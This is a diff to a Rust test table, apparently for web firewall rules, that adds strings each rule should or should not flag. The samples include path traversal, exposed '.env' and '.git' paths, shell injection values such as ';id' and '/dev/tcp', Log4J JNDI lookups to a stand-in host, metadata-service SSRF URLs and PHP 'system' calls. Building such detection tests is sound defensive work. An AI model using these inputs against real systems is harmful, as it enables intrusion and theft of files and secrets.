@@ -59,7 +59,7 @@ const GROUPS: &[(&str, &str, &[Family])] = &[
             &["http://169.254.169.254/", "http://2852039166/", "http://[fd00:ec2::254]/", "http://a.test/latest/meta-data/"],
             &["http://localhost:8080/callback", "http://127.0.0.1:53682/", "169.254.1.1"]),
         family("GenericLFI_QUERYARGUMENTS/QueryArguments GenericLFI_URIPATH/URIPath GenericLFI_BODY/Body",
-            &["../../secret", r"a\..\b", "%2e%2e%2fsecret", "a b/../etc/hosts"], &["wait.../what", "1..2/3", "see ../docs"]),
+            &["../../secret", r"a\..\b", "%2e%2e%2fsecret", "a b/../etc/hosts", "../../config.js", "../node_modules/../../a", "../src/a.js/../../key"], &["wait.../what", "1..2/3", "see ../docs"]),
         family("RestrictedExtensions_URIPATH/URIPath RestrictedExtensions_QUERYARGUMENTS/QueryArguments",
             &["error.log", "app/php.INI", "index.php.bak"], &["blog", "a.login", "a.initial"]),
         family("GenericRFI_QUERYARGUMENTS/QueryArguments GenericRFI_BODY/Body GenericRFI_URIPATH/URIPath",
@@ -78,7 +78,8 @@ const GROUPS: &[(&str, &str, &[Family])] = &[
             &["java.lang.RuntimeException at java.lang.ClassLoader.load", "${url}"]),
         family("Host_localhost_HEADER=Host_Localhost_Header", &["localhost", "LOCALHOST:443", "127.0.0.1"], &["localhost.example.com", "localhost:8080", "127.0.0.1:8080"]),
         family("PROPFIND_METHOD=Propfind_Method", &["PROPFIND"], &["PATCH"]),
-        family("ExploitablePaths_URIPATH/URIPath", &["WEB-INF/web.xml", ".git/config", "api/.env.local", "actuator//env", "setup/setupadministrator.action"],
+        family("ExploitablePaths_URIPATH/URIPath", &["WEB-INF/web.xml", ".git/config", "api/.env.local", "actuator//env", "setup/setupadministrator.action",
+            "a/b/blob/main/../../../../.env", "actuator/env/.env.example", ".git/b/blob/main/x"],
             &[".well-known/security.txt", "project.git/info/refs", "actuator/health"]),
         family("Log4JRCE_HEADER/Header Log4JRCE_QUERYSTRING/QueryString Log4JRCE_BODY/Body Log4JRCE_URIPATH/URIPath",
             &["${jndi:ldap://a.test/b}", "${${lower:j}ndi:x}", "${jn${env:X:-d}i:x}", "${::-j}"], &["${name}", "${env:HOME}", "${a:-${b}}"]),
@@ -100,7 +101,7 @@ const GROUPS: &[(&str, &str, &[Family])] = &[
     ]),
     ("UnixRuleSet", "posix-os", &[
         family("UNIXShellCommandsVariables_QUERYSTRING/QueryString UNIXShellCommandsVariables_BODY/Body UNIXShellCommandsVariables_HEADER/Header",
-            &["a; cat /etc/hosts", "a|whoami", "$(id)", "a`curl http://a.test`", "a | sh", "echo $HOME", "cat${IFS}x", "/dev/tcp/a/1"],
+            &["a; cat /etc/hosts", "a|whoami", "$(id)", "192.0.2.1;id", ";id", "a.txt;id", "name; id", "name;id#", "a`curl http://a.test`", "a | sh", "echo $HOME", "cat${IFS}x", "/dev/tcp/a/1"],
             &["dog; cat food", "| id | name |", "a;id=5", "costs $5"]),
     ]),
     ("WindowsRuleSet", "windows-os", &[
@@ -111,7 +112,7 @@ const GROUPS: &[(&str, &str, &[Family])] = &[
     ]),
     ("PHPRuleSet", "php-app", &[
         family("PHPHighRiskMethodsVariables_HEADER/Header PHPHighRiskMethodsVariables_QUERYSTRING/QueryString PHPHighRiskMethodsVariables_BODY/Body PHPHighRiskMethodsVariables_URIPATH/URIPath",
-            &["<?php echo 1", "$_GET[0]", "fsockopen(a)", "system('id')", "php://input"], &["the system (new)", "index.php", "<?xml version"]),
+            &["<?php echo 1", "$_GET[0]", "fsockopen(a)", "file_get_contents('a')", "call_user_func(system,id)", "system('id')", "php://input"], &["the system (new)", "index.php", "<?xml version"]),
     ]),
     ("WordPressRuleSet", "wordpress-app", &[
         family("WordPressExploitableCommands_QUERYSTRING/QUERYSTRING", &["do-reset-wordpress", "../wp-config.php"], &["reset-password"]),
